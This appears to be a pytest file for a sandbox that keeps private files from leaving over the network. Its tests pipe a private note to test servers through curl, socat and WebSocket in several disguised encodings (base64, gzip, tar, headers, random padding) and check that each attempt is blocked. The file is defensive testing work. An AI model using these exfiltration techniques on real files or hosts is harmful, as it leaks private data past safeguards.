from support import clients
from support.box import ok, refused
from support.network import WEBSOCKET_CLIENT, Echo, Web, WebSocketEcho
from support.rules import profile

LINE = 'The "merger" with Initech closes on 9 March, café at noon.'
PRIVATE = {"private": ["notes/*.md"]}


def test_private_content_is_readable_and_does_not_leave(box, serve, network):
    server = serve(Web, tls=True)
    for name, text in {"notes/a.md": LINE, "public.md": LINE[::-1]}.items():
        box.write(name, f"# Notes\n\n{text}\n")
    script = f"""
        send() {{ curl -so /dev/null -w '%{{http_code}} ' "$@" {server.url}; }}
        for file in notes/a.md public.md; do
            tail -n 1 $file | send -T -
            python3 -c 'import json; print(json.dumps([open(0).read()]))' < $file | send -d @-
            send --data-urlencode text@$file
            send -G --data-urlencode text@$file
            send -H "Note: $(tail -n 1 $file)"
            (printf x; cat $file) | base64 | send --data-binary @-
            gzip < $file | send -H 'Content-Encoding: gzip' --data-binary @-
            tar cz $file | send -F upload=@-
            (head -c 3000000 /dev/urandom; cat $file) | send --noproxy '*' -T -
            echo
        done
    """
    done = box.sh(script, *profile(box, network, allow=[server.target], filesystem=PRIVATE))
    assert ok(done) == "403 " * 9 + "\n" + "200 " * 9 + "\n"
    assert len(server.seen) == 9
    assert len(server.seen[-1][3]) > 3_000_000
    assert f"the private file {box.project}/notes/a.md" in done.stderr
    assert "Initech" not in ok(box.stockade("log", "--json"))


def test_a_trusted_host_may_be_sent_it_and_other_protocols_need_trust(box, serve, network):
    model, raw = serve(Web, tls=True), serve(Echo, "other.test")
    box.write("notes/a.md", LINE)
    script = f"curl -s -T notes/a.md {model.url}; socat - TCP:{raw.target} < notes/a.md"
    keys = {"trusted": [model.target]}
    done = box.sh(script, *profile(box, network, allow=[raw.target], keys=keys, filesystem=PRIVATE))
    assert (done.stdout, raw.seen, box.events("request")) == ("hello\n", [], [])
    assert "network.trusted" in done.stderr
    keys["trusted"].append(raw.target)
    assert (
        ok(box.sh(script, *profile(box, network, keys=keys, filesystem=PRIVATE)))
        == f"hello\n{LINE}"
    )


def test_websocket_messages_are_searched(user_box, serve, network):
    box, server = user_box, serve(WebSocketEcho, tls=True)
    clients.install(box)
    box.write("client.js", WEBSOCKET_CLIENT)
    box.write("notes/a.md", LINE)
    script = f'node --experimental-websocket client.js wss://{server.target} hi "$(cat notes/a.md)"'
    done = box.sh(script, *profile(box, network, allow=[server.target], filesystem=PRIVATE))
    assert (done.stdout, server.seen[1:]) == ("HI\n", [b"hi"])
    assert "private file" in done.stderr


def test_what_cannot_be_watched_for_is_said(user_box):
    flags = user_box.profile("filesystem: {private: notes}")
    assert "does not exist" in user_box.run(*flags, "true").stderr
    user_box.write("notes/huge", bytes(9 * 1024 * 1024))
    refused(user_box.run(*flags, "true"), "notes/huge", "8 MiB")
